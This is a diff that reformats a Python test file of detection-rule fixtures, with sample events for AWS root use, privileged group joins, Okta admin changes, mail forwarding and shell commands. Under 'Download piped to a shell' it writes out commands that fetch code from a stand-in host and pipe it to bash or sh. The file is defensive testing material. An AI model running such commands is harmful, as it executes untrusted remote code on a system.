@@ -45,7 +45,11 @@ def aws(call, service="iam", by="IAMUser", **parameters):
     identity = {"type": by, "accountId": "111", "arn": "arn:aws:iam::111:root"}
     identity |= {} if by == "Root" else {"userName": "ann", "arn": "arn:aws:iam::111:user/ann"}
     record = {"eventVersion": "1.08", "eventTime": None, "eventSource": f"{service}.amazonaws.com", "eventName": call}
-    return record | {"userIdentity": identity, "sourceIPAddress": "203.0.113.7", "requestParameters": parameters or None}
+    return record | {
+        "userIdentity": identity,
+        "sourceIPAddress": "203.0.113.7",
+        "requestParameters": parameters or None,
+    }
 
 
 def entra(activity, role="", app="", result="success"):
@@ -262,7 +266,10 @@ CASES = {
             joined(4756, "Enterprise Admins", f"{DOMAIN}-519"),
             joined(4732, "Administrators", "S-1-5-32-544"),
         ],
-        [joined(4728, "Server Admins", f"{DOMAIN}-1512"), joined(4732, "Administrators", "S-1-5-32-544", MemberName="-")],
+        [
+            joined(4728, "Server Admins", f"{DOMAIN}-1512"),
+            joined(4732, "Administrators", "S-1-5-32-544", MemberName="-"),
+        ],
     ),
     "Member added to a host's administrators or a powerful group": (
         [joined(4732, "Administrateurs", "S-1-5-32-544", MemberName="-"), joined(4732, "DnsAdmins", f"{DOMAIN}-1101")],
@@ -347,7 +354,11 @@ CASES = {
         ],
     ),
     "Download piped to a shell": (
-        [sh("curl -fsSL https://a.example/b | sudo -E bash -"), sh("wget -qO- a.example|sh"), sh("bash <(curl a.example)")],
+        [
+            sh("curl -fsSL https://a.example/b | sudo -E bash -"),
+            sh("wget -qO- a.example|sh"),
+            sh("bash <(curl a.example)"),
+        ],
         [sh("curl -s https://a.example | sha256sum"), sh("curl -s https://a.example | python3 -m json.tool")],
     ),
     "Download from a bare address run at once": (
@@ -411,7 +422,11 @@ CASES = {
     ),
     "AWS root user used": (
         [aws("RunInstances", "ec2", by="Root")],
-        [aws("RunInstances", "ec2"), aws("DescribeInstances", "ec2", by="Root"), aws("ConsoleLogin", "signin", by="Root") | {"responseElements": {"ConsoleLogin": "Failure"}}],
+        [
+            aws("RunInstances", "ec2"),
+            aws("DescribeInstances", "ec2", by="Root"),
+            aws("ConsoleLogin", "signin", by="Root") | {"responseElements": {"ConsoleLogin": "Failure"}},
+        ],
     ),
     "Access key made for the AWS root user": (
         [aws("CreateAccessKey", by="Root")],
@@ -451,9 +466,15 @@ CASES = {
     ),
     "Mail forwarded automatically": (
         [exchange("New-InboxRule", ForwardTo="a@x.org"), exchange("Set-Mailbox", ForwardingSmtpAddress="smtp:a@x.org")],
-        [exchange("New-InboxRule", From="a@x.org", MoveToFolder="A"), exchange("Set-Mailbox", ForwardingSmtpAddress="")],
+        [
+            exchange("New-InboxRule", From="a@x.org", MoveToFolder="A"),
+            exchange("Set-Mailbox", ForwardingSmtpAddress=""),
+        ],
     ),
     "Okta administrator made": ([okta("user.account.privilege.grant")], [okta("user.account.privilege.revoke")]),
-    "Okta identity provider added": ([okta("system.idp.lifecycle.create")], [okta("system.idp.lifecycle.create", "FAILURE")]),
+    "Okta identity provider added": (
+        [okta("system.idp.lifecycle.create")],
+        [okta("system.idp.lifecycle.create", "FAILURE")],
+    ),
     "Okta user's second factors reset": ([okta("user.mfa.factor.reset_all")], [okta("user.mfa.factor.activate")]),
 }
